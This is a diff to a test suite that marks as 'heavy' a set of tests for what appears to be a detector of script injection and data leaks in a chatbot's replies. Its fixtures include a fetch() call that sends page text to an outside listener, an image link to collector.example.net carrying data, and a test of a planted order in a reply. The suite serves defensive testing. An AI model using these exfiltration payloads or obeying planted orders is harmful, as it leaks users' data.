@@ -37,6 +37,7 @@ def verdict(case):
     return [each.source for each in case.evidence] or ("held" if case.passed else case.error)
 
 
+@pytest.mark.heavy
 @pytest.mark.parametrize(
     ("page", "expected"),
     [
@@ -64,6 +65,7 @@ async def test_a_script_is_proved_only_if_it_ran(page_of, page, expected):
     assert list(map(verdict, cases)) == list(expected.values())
 
 
+@pytest.mark.heavy
 async def test_a_script_whose_place_or_effect_is_not_seen_is_no_pass(page_of):
     [unplaced] = await cases_of(page_of, chat_app("stripped"), "xss", IMG)
     [silent] = await cases_of(
@@ -73,6 +75,7 @@ async def test_a_script_whose_place_or_effect_is_not_seen_is_no_pass(page_of):
     assert "nothing showed whether it would run" in verdict(silent)
 
 
+@pytest.mark.heavy
 async def test_inert_text_is_no_pass_if_the_page_lacks_a_library(page_of):
     async with Listener() as cdn:
         tag = f"<script src=//{cdn.address}/a.js ASYNC></script>"
@@ -82,6 +85,7 @@ async def test_inert_text_is_no_pass_if_the_page_lacks_a_library(page_of):
     assert verdict(tracking) == "held"
 
 
+@pytest.mark.heavy
 @pytest.mark.parametrize(
     ("shown", "number"), [("html", 0), ("links", 1), ("html", 2), ("html", 3), ("quotes", 4)]
 )
@@ -97,6 +101,7 @@ async def test_a_judge_is_not_asked_about_inert_text(page_of):
     assert (verdict(case), case.judge_calls) == ("held", 0)
 
 
+@pytest.mark.heavy
 @pytest.mark.parametrize(
     ("page", "expected"),
     [
@@ -116,6 +121,7 @@ async def test_an_image_is_proved_only_if_its_request_left(page_of, page, expect
     assert verdict(case) == expected
 
 
+@pytest.mark.heavy
 async def test_analytics_and_a_picture_without_data_are_no_breach(page_of):
     async with Listener() as foreign:
         track = f"fetch('http://{foreign.address}/hit?q=' + encodeURIComponent(text)).catch(String)"
@@ -139,6 +145,7 @@ async def test_a_secret_is_stopped_on_its_way_through_a_redirect(page_of):
     assert foreign.seen == []
 
 
+@pytest.mark.heavy
 async def test_a_late_image_belongs_to_the_reply_that_had_it(page_of):
     later = "document.querySelector('.bot b')?.replaceWith(Object.assign(new Image(), {src: URL}))"
     url = "https://collector.example.net/c.png?d=zqbdgjkpqv"
@@ -153,6 +160,7 @@ async def test_a_late_image_belongs_to_the_reply_that_had_it(page_of):
     assert [(e.source, e.exchange, e.turn) for e in case.evidence] == [("data_link", 0, 1)]
 
 
+@pytest.mark.heavy
 @pytest.mark.parametrize(("shown", "expected"), [("images", ["data_link"]), ("text", "held")])
 async def test_a_planted_order_is_proved_by_the_request_too(page_of, shown, expected):
     documents = []
